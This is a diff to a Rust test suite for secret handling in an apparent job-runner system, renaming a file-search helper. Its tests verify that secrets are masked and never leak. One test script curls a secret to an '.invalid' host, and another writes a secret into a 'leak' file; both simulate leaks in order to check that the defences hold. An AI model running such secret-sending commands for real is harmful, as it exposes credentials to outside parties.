@@ -2,7 +2,7 @@
 
 use crate::lab::http::{self, Tls};
 use crate::lab::web::{Server, Web};
-use crate::lab::{Kind, assert_has, components, files_holding, text};
+use crate::lab::{Kind, assert_has, components, files_containing, text};
 use base64::{Engine, engine::general_purpose::STANDARD};
 use serde_json::{Value, json};
 
@@ -40,9 +40,9 @@ fn only_its_host_gets_the_real_key(kind: Kind) {
     assert_eq!(impostor.requests().len(), 0);
     assert_has(&web.hub.ok(&["logs", &id]), "invalid peer certificate");
 
-    let in_the_clear = || files_holding(&web.lab.path(""), KEY.as_bytes());
+    let in_the_clear = || files_containing(&web.lab.path(""), KEY.as_bytes());
     assert_eq!(
-        files_holding(&web.node.state, format!("API_KEY={placeholder}").as_bytes()).len(),
+        files_containing(&web.node.state, format!("API_KEY={placeholder}").as_bytes()).len(),
         2,
         "env and seen"
     );
@@ -157,7 +157,7 @@ fn a_secret_in_a_variable_is_masked_and_holds_back_a_result(kind: Kind) {
         curl -s http://$KEY.invalid/$KEY >/dev/null; echo clean > file"#;
     let id = web.repo.detach(&flags, script);
     web.hub.await_log(&id, "begun ");
-    assert_eq!(files_holding(&web.lab.path(""), &KEY.as_bytes()[..12]).len(), 0);
+    assert_eq!(files_containing(&web.lab.path(""), &KEY.as_bytes()[..12]).len(), 0);
     std::fs::write(web.node.tree_of(&id).join("../../tmp/go"), "").unwrap();
     assert_eq!(web.hub.await_job(&id, "succeeded")["held"], Value::Null);
     let log = web.hub.muster(&["logs", &id]).says("> *****************\n> ******************\n");
@@ -206,7 +206,7 @@ fn a_secret_on_a_node_is_for_its_owner_there_and_never_reaches_the_hub() {
         .exits(125)
         .says("there is no secret LOGIN");
     laptop.await_clean();
-    assert_eq!(files_holding(&web.lab.path(""), KEY.as_bytes()).len(), 0);
+    assert_eq!(files_containing(&web.lab.path(""), KEY.as_bytes()).len(), 0);
 
     web.repo
         .run(&["--secret", "LOGIN"], "echo $LOGIN > leak")
